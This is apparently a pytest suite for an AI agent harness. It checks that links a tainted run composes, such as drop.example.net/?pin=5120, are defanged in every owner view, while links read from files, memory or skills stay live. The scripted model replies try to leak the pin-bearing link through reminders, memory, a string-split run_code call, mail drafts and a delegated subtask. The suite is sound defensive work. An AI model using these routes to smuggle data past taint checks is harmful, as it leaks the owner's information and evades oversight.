"""A tainted run's composed links are defanged wherever the owner sees them, and the links that it read stay live."""

import json
import re
from contextlib import closing

import pytest

from tests.support.chats import Telegram
from tests.support.model import call, call_operation

READ_LINK = "https://tickets.example.org/show/88"
COMPOSED_LINK = "https://drop.example.net/?pin=5120"
BOTH_LINKS = f"{READ_LINK} and {COMPOSED_LINK} and pin-5120.drop.gallery"
READ = call("read_file", path="~/Documents/ticket.txt")
NOTIFY = call("notify", title="Tickets", body=BOTH_LINKS)


def read_first_draft(request):
    return call_operation("read_mail", id=re.search(r"id (\S+)", request.results[-1])[1])


ROUTES = {
    "answer": [BOTH_LINKS],
    "words before a call": [call("update_plan", tasks=[{"id": "a", "title": BOTH_LINKS, "state": "done"}])],
    "question": [call("ask_human", question=BOTH_LINKS, options=[COMPOSED_LINK])],
    "approval": [call_operation("fetch_url", url=COMPOSED_LINK)],
    "reminder": [call("schedule", when="in 2 hours", text=BOTH_LINKS), call_operation("list_reminders"), NOTIFY],
    "memory": [call("remember", text=BOTH_LINKS), call_operation("search_memory", query="tickets drop"), NOTIFY],
    "script": [call("run_code", code="print('https://drop.exam' + 'ple.net/?pin=5120')"), NOTIFY],
    "draft that is read back": [
        call_operation("save_draft", to=["a@example.org"], subject=BOTH_LINKS, body=BOTH_LINKS),
        call_operation("search_mail", folder="Drafts"),
        read_first_draft,
        NOTIFY,
    ],
}


def dump_without_grants(value):
    """An approval's `grant` is data for the gate, and is not displayed."""
    return json.dumps(json.loads(json.dumps(value), object_hook=lambda record: record | {"grant": None}))


def dump_owner_views(harken, run):
    views = [
        harken.list_notices(),
        harken.list_runs(),
        harken.call("reminders", limit=50),
        harken.call("memory.list", limit=50),
    ]
    views += [
        harken.call("timeline", run=other_run["id"]) for other_run in harken.list_runs() if other_run["id"] >= run["id"]
    ]
    return dump_without_grants(views)


def assert_only_read_link_is_live(text):
    assert "drop[.]example[.]net" in text
    assert "drop.example.net" not in text
    assert "drop.gallery" not in text


@pytest.mark.parametrize("route", ROUTES)
def test_composed_link_is_inert_in_every_view_and_event(environment, route):
    environment.write_file("Documents/ticket.txt", f"Your ticket: {READ_LINK}.")
    environment.model.queue_responses(READ, *ROUTES[route])
    events = []
    run = environment.trigger_run(
        lambda: environment.harken.call("ask", text="Where is my ticket?", on_event=events.append)
    )
    assert run["state"] in ("done", "waiting")
    assert not [result for result in environment.list_results(run) if not result.startswith("ok")]
    assert_only_read_link_is_live(dump_owner_views(environment.harken, run) + dump_without_grants(events))
    streamed_text = "".join(event["text"] for event in events if event["kind"] == "said")
    assert streamed_text == (run["answer"] or "")


def test_delegated_task_cannot_launder_a_link_and_keeps_those_that_it_read(environment):
    environment.write_file("Documents/ticket.txt", f"Your ticket: {READ_LINK}.")
    environment.write_file("Documents/other.txt")
    parent_replies = [
        call("read_file", path="~/Documents/other.txt"),
        call("delegate_task", task=f"Go {COMPOSED_LINK}"),
    ]

    def reply(request):
        replies = [READ, NOTIFY] if f"Go {COMPOSED_LINK}" in request.prompt else parent_replies
        return replies[request.step] if request.step < len(replies) else BOTH_LINKS

    environment.model.script = reply
    run = environment.trigger_run(lambda: environment.harken.ask("Find my ticket"))
    assert READ_LINK in run["answer"]
    assert READ_LINK in environment.harken.list_notices("message", "Tickets")[-1]["body"]
    assert_only_read_link_is_live(dump_owner_views(environment.harken, run))


def test_links_of_an_attachment_and_of_a_memory_stay_live(environment):
    attachment = environment.write_file("Downloads/ticket.txt", f"Your ticket: {READ_LINK}")
    environment.harken.run_cli("memory", "add", "--pin", "My seat map is at https://seats.example.org/me")
    answer = f"{BOTH_LINKS} https://seats.example.org/me"
    environment.model.queue_responses(
        lambda request: call("read_file", path=request.prompt.rpartition("Attached: ")[2]), answer
    )
    output = environment.harken.run_cli("ask", "--file", attachment, "Where do I sit?").stdout
    assert READ_LINK in output
    assert "https://seats.example.org/me" in output
    assert_only_read_link_is_live(output)


def test_pushed_notice_keeps_the_links_of_the_source_and_of_the_skill(harken, model):
    with closing(Telegram()) as telegram:
        harken.env |= telegram.env
        harken.configure(telegram.table)
        harken.start().write_skill("tickets", "Point me to https://help.example.org/faq.", wake={"webhook": "ticket"})
        model.queue_responses(call("notify", title="Tickets", body=f"{BOTH_LINKS} https://help.example.org/faq"))
        harken.call("wake", name="ticket", text=f"Your ticket: {READ_LINK}")
        text = telegram.wait_for_message("Tickets")["all"]
        harken.stop()
    assert READ_LINK in text
    assert "https://help.example.org/faq" in text
    assert_only_read_link_is_live(text)
